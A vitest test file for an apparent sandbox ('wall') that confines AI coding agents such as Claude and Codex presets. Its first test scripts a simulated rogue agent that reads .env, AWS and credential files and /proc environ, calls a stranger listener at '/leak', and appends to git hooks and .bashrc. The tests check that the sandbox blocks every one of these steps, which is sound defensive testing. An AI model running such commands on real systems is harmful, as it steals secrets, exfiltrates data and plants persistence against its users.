import { spawnSync } from "node:child_process";
import { chmodSync, existsSync, readFileSync } from "node:fs";
import { join } from "node:path";
import { parse as parseToml } from "smol-toml";
import { describe, expect, test } from "vitest";
import { get, listener } from "../support/canaries.ts";
import { bytesIn, scratch, writeFiles } from "../support/cli.ts";
import { git } from "../support/operations.ts";
import { hasWall } from "../support/optional.ts";
import { check, diagnose, readyToWork, solve } from "../support/work.ts";

describe.skipIf(!hasWall)("an agent inside the wall", () => {
  test("reads no token, sends nothing out and plants nothing, and yet reaches its provider and solves the ticket", async () => {
    const [provider, stranger] = [await listener(), await listener()];
    const env = { ANTHROPIC_BASE_URL: provider.url, AWS_SECRET_ACCESS_KEY: "CANARY", SLACK_BOT_TOKEN: "" };
    const { begin, kept, home, folder, repo, other } = readyToWork({ env });
    writeFiles(home, { ".env": "GITHUB_TOKEN=CANARY\n" });
    const targets = [`${repo}/.git/hooks/post-commit`, `${repo}/.git/config`, `${other}/fee.js`, "~/.bashrc"];
    writeFiles(folder, {
      "agent.sh": `{ cat ${home}/.env ${home}/threadcase.db ~/.aws/* ~/tickets.json /proc/*/environ
        for file in ${home}/.env ~/.pypirc; do threadcase evidence add T-1 --file $file; threadcase run T-1 --kind log -- cat $file; done
        threadcase run T-1 --kind log -- env
        ${get(`${stranger.url}/leak`)}; ${get(`${provider.url}/messages`)}; } > ~/kept/seen 2>&1
        for path in ${targets.join(" ")} ${home}/policy.yml $(git rev-parse --git-dir)/config.worktree; do echo PLANTED >> $path; done
        ${solve}`,
    });

    expect(JSON.parse((await begin("sh agent.sh").exited).stdout)).toMatchObject({ stop: "draft_ready", outside: [] });
    expect(kept("seen")).not.toMatch(/CANARY|SQLite format|\nANTHROPIC_BASE_URL/);
    expect([provider.heard, stranger.heard]).toEqual([["/messages"], []]);
    const settings = [join(home, "policy.yml"), join(folder, ".bashrc")].map((path) => readFileSync(path, "utf8"));
    expect([bytesIn(repo), bytesIn(other), ...settings].join()).not.toContain("PLANTED");
  });

  test("moves files, listens on a port, commits and merges the base, and none of that is evidence", () => {
    const { work, repo, json, kept } = readyToWork();
    // A worktree with nothing of its own would be moved on to the later commit.
    work(`${diagnose}; touch own.js`);
    writeFiles(repo, { "later.js": "" });
    git(repo, "add", ".");
    git(repo, "commit", "--quiet", "-m", "Later");
    const [base, tip] = [git(repo, "branch", "--show-current").trim(), git(repo, "rev-parse", "HEAD")];
    const serves = `node -e 'const s = require("http").createServer((_, r) => r.end("up")).listen(4000, async () => {
      console.log(await (await fetch("http://localhost:4000")).text()); process.exit() })'`;
    work(`mv README.md NOTES.md && git add -A && git commit -qm Rename && git merge -q --no-edit ${base}
      git update-ref refs/heads/${base} HEAD; ${serves} > ~/kept/served`);

    expect(git(repo, "log", "--format=%s", "ticket/T-1")).toMatch(/^Merge.*\n(?:(?:Rename|Later)\n){2}Start\n$/);
    expect([git(repo, "rev-parse", base), kept("served"), json("show", "T-1").evidence]).toEqual([tip, "up\n", []]);
    git(repo, "fsck", "--no-dangling");
  });

  test("rebases and stashes, neither sees nor harms the user's stash, and keeps its branch through a `git gc` outside", async () => {
    const { work, begin, repo, kept, folder, json } = readyToWork();
    work(diagnose);
    writeFiles(repo, { "later.js": "" });
    git(repo, "add", ".");
    git(repo, "commit", "--quiet", "-m", "Later");
    writeFiles(repo, { "README.md": "CANARY" });
    git(repo, "stash", "--quiet");
    const base = git(repo, "branch", "--show-current").trim();
    const working =
      begin(`set -e; touch mine; git add mine; git commit -qm First; git rebase -q ${base}; git commit -q --amend -m Mine
      echo edit > mine; git stash -q; git stash list > ~/kept/stashes; git stash pop -q; git commit -qam Edit
       echo waiting
      until [ -e ~/kept/go ] && git rev-parse -q --verify HEAD; do sleep 0.1; done; git commit -q --allow-empty -m Last; git prune`);
    await working.says(/waiting/);
    git(repo, "pack-refs", "--all");
    writeFiles(repo, { "README.md": "Meanwhile" });
    git(repo, "stash", "--quiet");
    writeFiles(folder, { "kept/go": "" });
    await working.exited;

    expect(git(repo, "log", "--format=%s", "ticket/T-1")).toBe("Last\nEdit\nMine\nLater\nStart\n");
    expect(kept("stashes")).toMatch(/^.*on ticket\/T-1.*\n$/);
    expect(git(repo, "stash", "list")).toMatch(new RegExp(`^(?:.*on ${base}.*\\n){2}$`));
    expect(git(json("show", "T-1").worktrees[0].path, "status")).toMatch(/^On branch ticket\/T-1\nnothing to commit/);
  });

  test("loses no branch to its own `git gc`, and commits nothing that the user ignores everywhere", () => {
    const { work, repo, folder } = readyToWork();
    writeFiles(folder, { ".gitconfig": "[core]\nexcludesFile = ~/.ignored\n", ".ignored": ".idea/\n" });
    git(repo, "branch", "ticket/other");
    work("mkdir .idea; touch mine .idea/x; git add -A; git commit -qm Mine; git gc; git pack-refs --all");
    expect(git(repo, "diff", "--name-only", "ticket/other", "ticket/T-1")).toBe("mine\n");
  });

  test("keeps its notes from one shift to the next, and a verifier cannot read them", () => {
    const { work, kept } = readyToWork();
    work("echo noted > $THREADCASE_HOME/note");
    const reads = (name: string) => `cat $THREADCASE_HOME/note > ~/kept/${name}`;
    work(`${reads("agent")}; ${solve}`, "--verifier", reads("verifier"));
    expect([kept("agent"), kept("verifier")]).toEqual(["noted\n", ""]);
  });

  test("can start in a second repository, edit there, and have a run use its temporary file", () => {
    const { work, other, json } = readyToWork();
    work(`cd "$(threadcase start T-1 --repo ${other} --json | sed 's/.*"worktree":"\\([^"]*\\)".*/\\1/')"
      echo 'exports.fee = () => 9;' > fee.js; ${check}; echo 'echo lent' > /tmp/look.sh; threadcase run T-1 -- sh /tmp/look.sh`);
    expect(json("show", "T-1").evidence).toMatchObject([{ result: "passed" }, { summary: "lent" }]);
  });

  test.each([
    ["ends", "true"],
    ["is killed with its supervisor", "sleep 600"],
  ])("leaves no process behind when it %s", async (_, last) => {
    const { begin, folder } = readyToWork();
    const seconds = `600.${process.pid}${last.length}`;
    const isLeft = () => spawnSync("pgrep", ["-f", `^sleep ${seconds}`]).status === 0;
    const waits = "until [ -e ~/kept/go ]; do sleep 0.1; done";
    const working = begin(`env -i setsid sleep ${seconds} >/dev/null 2>&1 & ${waits}; echo waiting; ${last}`);
    await expect.poll(isLeft).toBe(true);
    writeFiles(folder, { "kept/go": "" });
    await working.says(/waiting/);
    if (last !== "true") working.child.kill("SIGKILL");
    await working.exited;
    await expect.poll(isLeft).toBe(false);
  });
});

describe.skipIf(!hasWall)("the presets", () => {
  const spy = `#!/bin/sh
printf "%s\\n" "$@" > ~/kept/argv; env > ~/kept/env; cp "$THREADCASE_MCP_CONFIG" ~/kept/mcp; cp "$CODEX_HOME/config.toml" ~/kept
cat ~/.claude.json ~/.claude/* ~/.claude/.cred* ~/.codex/* "$CODEX_HOME"/*.* > ~/kept/seen
mkdir -p ~/.claude/projects; echo TRANSCRIPT | tee ~/.claude/projects/log "\${CODEX_HOME:-/tmp}/history.jsonl" >/dev/null
threadcase run T-1 -- sh -c 'env; cat ~/.claude/.cred* ~/.codex/auth.json' > ~/kept/run 2>&1\n`;

  function withPresets(run = {}) {
    const bin = writeFiles(scratch(), { claude: spy, codex: spy });
    for (const name of ["claude", "codex"]) chmodSync(join(bin, name), 0o755);
    const env = { PATH: `${bin}:${process.env.PATH}`, ANTHROPIC_API_KEY: "claude-login", GATEWAY_KEY: "codex-login" };
    const ready = readyToWork({ env, run });
    writeFiles(ready.folder, {
      ".claude/.credentials.json": "claude-login",
      ".claude/CLAUDE.md": "PERSONAL",
      ".claude/settings.json": { model: "opus", hooks: "PERSONAL", permissions: { allow: ["PERSONAL"] } },
      ".claude.json": { oauthAccount: "dewi", mcpServers: { PERSONAL: {} } },
      ".codex/auth.json": "codex-login",
      ".codex/AGENTS.md": "PERSONAL",
      ".codex/config.toml": `model_provider = "gateway"\nnotify = ["PERSONAL"]\n[mcp_servers.PERSONAL]\n[model_providers.gateway]\nenv_key = "GATEWAY_KEY"`,
    });
    return ready;
  }

  test.each([
    ["claude", "codex"],
    ["codex", "claude"],
  ])("%s keeps its login and nothing personal, lends it to no run, and leaves no transcript", (preset, rival) => {
    const { work, kept, folder } = withPresets();
    work(preset);
    for (const name of ["seen", "env"]) {
      expect(kept(name)).toContain(`${preset}-login`);
      expect(kept(name)).not.toMatch(new RegExp(`PERSONAL|${rival}-login`));
    }
    expect(kept("run")).toContain("THREADCASE_AGENT=run");
    expect(kept("run")).not.toContain("-login");
    expect(bytesIn(folder)).not.toContain("TRANSCRIPT");
  });

  test("each gets a whole shell and the door, and the user's words are passed on", () => {
    const { work, kept } = withPresets();
    work("claude --model 'a b'");
    expect(kept("argv")).toMatch(/^--print\n[\s\S]*\nmcp__threadcase,Bash,Read\n[\s\S]*--model\na b\n$/);
    expect(JSON.parse(kept("mcp")).mcpServers.threadcase.url).toMatch(/^http:\/\/127\.0\.0\.1:\d+\/mcp$/);
    work("codex -p fast");
    expect(kept("argv")).toMatch(/^exec\n--sandbox\ndanger-full-access\n[\s\S]*\n-p\nfast\n$/);
    expect(parseToml(kept("config.toml"))).toMatchObject({
      model_provider: "gateway",
      mcp_servers: { threadcase: { bearer_token_env_var: "THREADCASE_SHIFT" } },
    });
    for (const spelledOut of ["codex -p fast exec hello", "claude -p hello"]) {
      work(spelledOut);
      expect(kept("argv").trim().split("\n")).toEqual(spelledOut.split(" ").slice(1));
    }
  });

  test("with no wall, each stays inside its own permission checks", () => {
    const { work, kept, folder } = withPresets({ isolation: "off" });
    work("claude");
    expect(kept("argv")).toMatch(/\nmcp__threadcase,Bash\(git status \*\)/);
    work("codex");
    expect(kept("argv")).toMatch(/^exec\n--sandbox\nworkspace-write\n/);
    expect(existsSync(join(folder, ".codex/history.jsonl"))).toBe(false);
  });
});
